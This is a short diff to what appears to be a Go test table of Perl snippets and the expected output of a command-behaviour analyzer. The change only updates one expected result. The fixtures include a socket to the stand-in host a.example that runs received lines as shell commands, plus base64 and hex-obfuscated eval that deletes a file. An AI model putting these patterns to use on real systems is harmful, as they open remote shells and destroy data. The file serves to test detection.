@@ -34,7 +34,7 @@ func perlExamples() []example {
 		{`$c = new IO::Socket::INET(PeerAddr => "a.example:1"); system $_ while <$c>`, "send a.example:1 | attach a.example:1 <0 | shell ? <0 !"},
 		{`$c = IO::Socket::INET->new(PeerAddr, "a.example:1"); STDIN->fdopen($c, 'r')`, "send a.example:1 | stdin | attach a.example:1 <0"},
 		{`my @c = ('git', 'clean'); push @c, '-n' if $x; system @c`, "exec git,clean ! | exec git,clean,-n !"},
-		{`eval decode_base64('dW5saW5rICdhJw=='); eval { system pack('H*', '6c73') }`, "delete a | shell ls !"},
+		{`eval decode_base64('dW5saW5rICdhJw=='); eval { system pack('H*', '6c73') }`, "decode | evaluate <0 | delete a | shell ls !"},
 	}
 }
 
